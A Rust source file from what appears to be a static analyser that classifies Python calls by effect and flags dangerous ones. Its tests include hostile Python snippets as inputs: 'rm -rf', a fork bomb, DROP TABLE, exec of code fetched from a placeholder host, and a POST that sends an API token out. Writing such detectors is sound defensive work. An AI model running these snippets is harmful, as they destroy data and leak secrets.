//! Python.

use super::script::Call;
use crate::effects::WriteMode;

#[rustfmt::skip]
pub fn call(name: &str) -> Option<Call> {
    let (module, function) = name.rsplit_once('.').unwrap_or(("", name));
    Some(match (module, function) {
        ("" | "builtins" | "__builtins__", _) => return builtin(function),

        ("os", "environ" | "environb") => Call::Environment,
        ("os", "getenv") => Call::Getenv,
        ("os", "remove" | "unlink") => Call::Delete,
        ("os" | "io" | "codecs" | "gzip" | "bz2" | "lzma" | "tarfile" | "aiofiles", "open")
        | ("zipfile", "ZipFile") => Call::Open,
        ("os", "truncate") => Call::Write(WriteMode::Replace),
        ("os" | "shutil", "chmod" | "chown") => Call::Attributes(0),
        ("os", "rename" | "renames" | "replace") => Call::Rename,
        ("os", "symlink") => Call::Link,
        ("os", "mkdir" | "makedirs") => Call::MakeFolder,
        ("os", "chdir") => Call::ChangeFolder,
        ("os", "getcwd") | ("pathlib.Path" | "Path", "cwd") => Call::WorkingFolder,
        ("os", "listdir" | "scandir") => Call::List,
        ("os", "walk") => Call::Walk,
        ("os", "system" | "popen") | ("subprocess", "getoutput" | "getstatusoutput")
        | ("asyncio", "create_subprocess_shell") | ("pexpect", "run" | "spawn") => Call::Shell,
        ("os", "execl" | "execlp" | "execv" | "execvp" | "execve" | "execvpe" | "posix_spawn"
            | "posix_spawnp") => Call::Exec,
        ("os", "kill") => Call::Kill(0),
        ("os", "fork") => Call::Fork,
        ("os", "sep") => Call::Constant("/"),
        ("os", "curdir") => Call::Constant("."),
        ("os", "pardir") => Call::Constant(".."),
        ("os", "devnull") => Call::Constant("/dev/null"),
        ("os", "fspath") | ("os.path", "abspath" | "realpath" | "normpath" | "relpath")
        | ("textwrap", "dedent") | ("shlex", "quote") | ("shutil", "which") => Call::Same,
        ("os.path", "join") => Call::Join,
        ("os.path", "dirname") => Call::Parent,
        ("os.path", "basename") => Call::BaseName,
        ("os.path", "expanduser" | "expandvars") => Call::Expand,
        ("pathlib", "Path" | "PosixPath" | "PurePath") => Call::Path,
        ("pathlib.Path" | "Path", "home") => Call::Home,
        ("pathlib.Path" | "Path", "unlink") => Call::Delete,
        ("shutil", "rmtree") | ("distutils.dir_util", "remove_tree") | ("send2trash", "send2trash") => Call::DeleteTree,
        ("shutil", "copyfile") => Call::CopyFile,
        ("shutil", "copy" | "copy2") => Call::Like(&["cp", "--"]),
        ("shutil", "copytree") => Call::Like(&["cp", "-rT", "--"]),
        ("shutil", "move") => Call::Like(&["mv", "--"]),
        (_, "to_csv" | "to_excel" | "to_parquet" | "to_pickle" | "savefig")
        | ("numpy", "save" | "savetxt") => Call::Write(WriteMode::Replace),
        ("json" | "yaml" | "pickle", "dump" | "safe_dump") => Call::Dump,
        ("glob", "glob" | "iglob") => Call::Glob,
        ("tempfile", "gettempdir") => Call::TemporaryFolder,
        ("tempfile", _) => Call::Temporary,
        ("dotenv", "load_dotenv") => Call::LoadDotenv,
        ("dotenv", "dotenv_values") => Call::ReadDotenv,
        ("pandas", "read_csv") => Call::Read,

        ("subprocess", "run" | "call" | "check_call" | "check_output" | "Popen")
        | ("pty", "spawn") => Call::Subprocess,
        ("asyncio", "create_subprocess_exec") => Call::Spawn,
        ("shlex", "split") => Call::Split,
        ("sys", "argv") => Call::Argv(1),
        ("sys", "stdin") => Call::Stdin,
        ("sys", "executable") => Call::Constant("python3"),
        ("fileinput", "input") => Call::Input,
        ("importlib", "import_module") => Call::Import,
        ("sys.stdout" | "sys.stderr" | "sys.stdout.buffer", "write" | "writelines")
        | ("pprint", "pprint" | "pp") | ("sys", "exit") | ("rich", "print")
        | ("logging", "info" | "warning" | "error" | "critical") => Call::Print,

        ("requests" | "httpx" | "aiohttp" | "urllib3", "Session" | "session" | "Client"
            | "AsyncClient" | "ClientSession" | "PoolManager") => Call::Object("requests"),
        ("requests" | "httpx", "get" | "post" | "put" | "patch" | "head" | "options")
        | ("urllib.request" | "urllib2" | "urllib", "urlopen") => Call::Request(0),
        ("requests" | "httpx" | "urllib3", "request" | "stream") => Call::Request(1),
        ("requests" | "httpx", "delete") => Call::DeleteRequest,
        ("urllib.request" | "urllib2", "Request") => Call::Prepare,
        ("urllib.request" | "urllib", "urlretrieve") => Call::Download,
        ("socket", "socket") | ("paramiko", "SSHClient") => Call::Object("<connection>"),
        ("socket", "create_connection") | ("http.client", "HTTPConnection" | "HTTPSConnection")
        | ("ftplib", "FTP" | "FTP_TLS") | ("telnetlib", "Telnet") | ("smtplib", "SMTP" | "SMTP_SSL")
        | ("asyncio", "open_connection") | ("<connection>", "connect" | "connect_ex") => Call::Connect,
        ("<connection>", "send" | "sendall" | "request" | "write") => Call::Send,
        ("<connection>", "sendmail" | "send_message") => Call::Hazard("send-mail", "It sends mail."),

        ("sqlite3" | "psycopg" | "psycopg2" | "pymysql" | "MySQLdb" | "mysql.connector" | "duckdb"
            | "asyncpg" | "pyodbc", "connect") => Call::Database,
        ("sqlalchemy" | "sqlmodel", "create_engine") => Call::Database,
        ("sqlalchemy" | "sqlalchemy.sql" | "sqlmodel" | "psycopg2.sql" | "psycopg.sql", "text" | "SQL") => Call::Same,
        (_, "cursor" | "connect" | "begin" | "raw_connection") if is_database(module) => Call::Object("<database>"),
        (_, "execute" | "executescript" | "executemany" | "exec_driver_sql" | "sql") if is_database(module) => Call::Sql,
        (_, "query") if is_database(module) => Call::Object("<table>"),
        (_, "drop_all") => Call::Hazard("database-loss", "It drops every table."),
        (_, "delete_many") => Call::DeleteRecords,
        (_, "delete") if module.ends_with(".query") => Call::DeleteRecords,
        ("django.core.management", "call_command") => Call::Command(&["django-admin"]),
        ("redis" | "redis.Redis", "Redis" | "StrictRedis" | "from_url") => Call::Object("<redis>"),
        ("<redis>", "delete" | "unlink") => Call::Command(&["redis-cli", "del"]),
        (_, "flushall" | "flushdb") => Call::Hazard("database-loss", "It deletes every key."),
        ("pymongo", "MongoClient") => Call::Object("<mongo>"),
        (_, "drop_database" | "drop_collection" | "drop") if module.starts_with("<mongo>") => {
            Call::Hazard("database-loss", "It drops a database or a collection.")
        }
        (_, "all") if module.ends_with(".objects") && !module.starts_with('<') => Call::Object("<table>"),
        ("<table>", "delete") => Call::Hazard("database-loss", "It deletes every row of a table."),
        ("boto3" | "boto3.session", "Session") => Call::Object("boto3"),
        ("boto3", "client") => Call::AwsClient,
        ("boto3", "resource") | ("github", "Github") | ("gitlab", "Gitlab") | ("huggingface_hub", "HfApi") | ("minio", "Minio")
        | ("elasticsearch", "Elasticsearch") | ("opensearchpy", "OpenSearch") | ("qdrant_client", "QdrantClient")
        | ("pinecone", "Pinecone") => Call::Object("<service>"),
        _ if module.starts_with("google.cloud.") || module.starts_with("azure.") => service(function),
        _ if module.starts_with("<service>") || matches!(module, "kubernetes.client" | "huggingface_hub") => service(function),
        ("docker", "from_env" | "DockerClient") => Call::Object("<docker>"),
        (_, "remove" | "prune") if module.starts_with("<docker>") && !module.ends_with("images") => {
            Call::Hazard("container-loss", "It removes containers or volumes.")
        }
        _ if module.starts_with("<docker>") => Call::Object("<docker>"),

        ("base64", _) if function.contains("decode") => Call::Decode,
        ("bytes" | "bytearray", "fromhex") | ("binascii", "unhexlify" | "a2b_base64")
        | ("codecs", "decode") | ("zlib" | "gzip" | "bz2" | "lzma", "decompress")
        | ("marshal", "loads") => Call::Decode,
        ("base64" | "binascii" | "json" | "yaml" | "urllib.parse" | "pprint" | "codecs", _) => Call::Convert,
        ("os", "getpid") | ("time", "time" | "time_ns") | ("uuid", "uuid1" | "uuid4")
        | ("random", "randint") => Call::Plain,
        _ => return None,
    })
}

/// Whether an object is a connection: one that the code has opened, or by its name an imported one.
fn is_database(object: &str) -> bool {
    let last = object.rsplit_once('.').map(|(_, last)| last);
    object == "<database>" || matches!(last, Some("session" | "connection" | "engine" | "db"))
}

/// A method of a service's client. Whatever it gives is one more of the service's objects.
fn service(method: &str) -> Call {
    match method.trim_start_matches("begin_").split('_').next() {
        Some("delete" | "terminate" | "purge" | "destroy") => {
            Call::Hazard("cloud-loss", "It destroys a hosted resource or stored data.")
        }
        _ => Call::Object("<service>"),
    }
}

fn builtin(name: &str) -> Option<Call> {
    Some(match name {
        "open" => Call::Open,
        "Path" => Call::Path,
        "__file__" => Call::ScriptFile,
        "print" | "exit" | "SystemExit" | "Exception" | "RuntimeError" | "ValueError" => {
            Call::Print
        }
        "exec" | "eval" => Call::Evaluate,
        "str" | "compile" | "dict" | "iter" => Call::Same,
        "list" | "tuple" | "set" | "sorted" | "reversed" => Call::Keys,
        "enumerate" => Call::Entries,
        "map" => Call::Map,
        "repr" | "bytes" | "format" | "next" => Call::Convert,
        "chr" => Call::Decode,
        "len" | "int" | "range" => Call::Plain,
        "bool" | "type" | "isinstance" | "any" | "all" => Call::Measure,
        "input" => Call::Input,
        "__import__" => Call::Import,
        "getattr" => Call::Member,
        _ => return None,
    })
}

#[cfg(test)]
mod tests {
    use crate::effects::language::testing::check;

    #[test]
    fn files() {
        check(
            "python",
            &[
                ("import shutil\nshutil.rmtree('data')", "delete -r data"),
                (
                    "import shutil as s, os; s.rmtree(os.path.expanduser('~/a'))",
                    "delete -r /home/dev/a",
                ),
                ("from os import remove as r, path; r(path.join('a', 'b'))", "delete a/b"),
                ("from shutil import *; rmtree(path='a')", "delete -r a"),
                ("getattr(__import__('o' + 's'), 'remove')('a')", "delete a"),
                (
                    "from pathlib import Path\n(Path.home() / 'a' / 'b').unlink()",
                    "delete /home/dev/a/b",
                ),
                ("d = os.environ['HOME']; shutil.rmtree(f'{d}/a')", "delete -r /home/dev/a"),
                (
                    "os.remove('%s/%s' % ('a', 'b')); os.remove('{}.{x}'.format('a', x='c'))",
                    "delete a/b; delete a.c",
                ),
                ("shutil.rmtree(sys.argv[1])", "delete -r first"),
                ("for d in ['a', 'b']:\n    shutil.rmtree(d)", "delete -r a; delete -r b"),
                ("[os.remove(f) for f in ('a', 'b')]", "delete a; delete b"),
                ("p = 'a'\nif x:\n    p = 'b'\nos.remove(p)", "delete a; delete b"),
                ("def clean(p):\n    shutil.rmtree(p)\nclean('build')", "delete -r build"),
                ("os.remove(pick()); os.remove('logs/' + pick())", "delete ?; delete logs/?"),
                ("shutil.rmtree('§')", "delete -r ?"),
                ("open('a', 'w').write('rm -rf ~'); open('b', mode='a')", "Replace a; Append b"),
                ("p = Path('a'); p.write_text(p.read_text().replace('x', 'y'))", "read a; Edit a"),
                (
                    "with open('a') as f:\n  s = f.read()\nwith open('a', 'w') as f:\n  f.write(s)",
                    "read a; Edit a",
                ),
                ("open(name(), 'w'); open('/etc/' + name(), 'w')", "Replace /etc/N"),
                ("os.rename('a', 'b'); shutil.move('a', 'c')", "move a b; run mv,--,a,c"),
                ("os.chdir('..'); os.remove('a')", "cd ..; delete a"),
            ],
        );
    }

    #[test]
    fn listings_and_temporary_files() {
        check(
            "python",
            &[
                ("for f in glob.glob('data/*.csv'): os.remove(f)", "delete [data *.csv]"),
                ("for p in Path('.').rglob('*.pyc'): p.unlink()", "delete [. *.pyc]"),
                (
                    "for f in os.listdir('data'): os.remove(os.path.join('data', f))",
                    "delete [data]",
                ),
                ("for f in os.listdir('a'): os.remove('/srv/' + f)", "delete /srv/?"),
                (
                    "for r, ds, fs in os.walk('.'):\n for f in fs:\n  if f.endswith('.pyc'):\n   os.remove(os.path.join(r, f))\n  else:\n   open(f)",
                    "delete [. *.pyc]; read [.]",
                ),
                (
                    "d = tempfile.mkdtemp()\ntry:\n  go()\nfinally:\n  shutil.rmtree(d)",
                    "delete -r /tmp/N",
                ),
                (
                    "with tempfile.NamedTemporaryFile() as f:\n  f.write(b'')\nos.unlink(f.name)",
                    "Replace /tmp/N; delete /tmp/N",
                ),
                ("fd, name = tempfile.mkstemp(); os.remove(name)", "delete /tmp/N"),
                (
                    "class T(TestCase):\n def setUp(self):\n  self.d = tempfile.mkdtemp()\n def tearDown(self):\n  shutil.rmtree(self.d)",
                    "delete -r /tmp/N",
                ),
                ("def test(tmp_path):\n  (tmp_path / 'a').unlink()", ""),
            ],
        );
    }

    #[test]
    fn commands_and_code() {
        check(
            "python",
            &[
                ("os.system('rm -rf ' + 'a')", "sh rm -rf a"),
                ("subprocess.run(['rm', '-rf', 'a'], check=True)", "run rm,-rf,a"),
                ("subprocess.run('git clean -f'.split(), cwd='..')", "run env,-C,..,git,clean,-f"),
                ("c = [sys.executable]; c.append('a.py'); subprocess.call(c)", "run python3,a.py"),
                ("subprocess.check_output('ls', shell=True)", "sh ls"),
                ("os.execvp('rm', ['x', 'a'])", "run rm,a"),
                ("exec(\"import os; os.remove('a')\")", "delete a"),
                ("exec(sys.stdin.read())", "evaluate download"),
                ("exec(base64.b64decode('eA==').decode())", "evaluate decoded"),
                ("exec(open('a.py').read())", "read a.py; run python3,a.py"),
                (
                    "exec(urllib.request.urlopen('http://h').read())",
                    "connect http://h; evaluate download",
                ),
                ("§", "evaluate"),
                ("while True: os.fork()", "fork-bomb"),
                ("psycopg2.connect(u).cursor().execute('DROP TABLE a')", "database-loss"),
                ("boto3.Session().resource('s3').Bucket('a').objects.all().delete()", "cloud-loss"),
                ("for o in boto3.resource('s3').Bucket('a').objects.all(): print(o.key)", ""),
                ("from app import db\ndb.session.execute('TRUNCATE a')", "database-loss"),
                ("c.users.delete_many({'a': 1}); c.users.delete_many({})", "database-loss"),
                ("boto3.client('s3').delete_bucket(Bucket='a')", "run aws,s3api,delete-bucket"),
            ],
        );
    }

    #[test]
    fn secrets_and_requests() {
        check(
            "python",
            &[
                ("print(os.environ)", "print $API_TOKEN"),
                ("t = os.getenv('API_TOKEN'); print(f'is {t:>9}')", "print $API_TOKEN"),
                ("for k, v in os.environ.items(): print(k, v)", "print $API_TOKEN"),
                ("print(json.dumps(dict(os.environ)))", "print $API_TOKEN"),
                (
                    "t = os.environ.get('API_TOKEN'); print(bool(t), len(t), t is None, 'y' if t else 'n')",
                    "",
                ),
                ("print(sorted(os.environ), 'API_TOKEN' in os.environ, os.environ['HOME'])", ""),
                ("print(Client(key=os.environ['API_TOKEN']).models())", ""),
                (
                    "requests.post('http://h', json={'t': os.environ['API_TOKEN']})",
                    "connect http://h < $API_TOKEN",
                ),
                ("r = requests.get('http://h', timeout=3); print(r.json())", "connect http://h"),
                (
                    "s = socket.socket(); s.connect(('h', 1)); s.send(b'a')",
                    "connect h; connect h < data",
                ),
            ],
        );
    }

    #[test]
    fn data_is_not_code() {
        check(
            "python",
            &[
                ("print('os.remove(\"a\")')  # shutil.rmtree('/')", ""),
                ("s = '''\nos.system('rm -rf /')\n'''\nprint(s == r'\\')", ""),
                ("a = [1]; a.remove(1); d.pop('k'); s.replace('a', 'b'); node.remove(x)", ""),
                ("print(json.load(sys.stdin)['name'], eval('1 + 1'), eval(text))", ""),
                ("sqlite3.connect(':memory:').execute('DROP TABLE a')", ""),
            ],
        );
    }
}
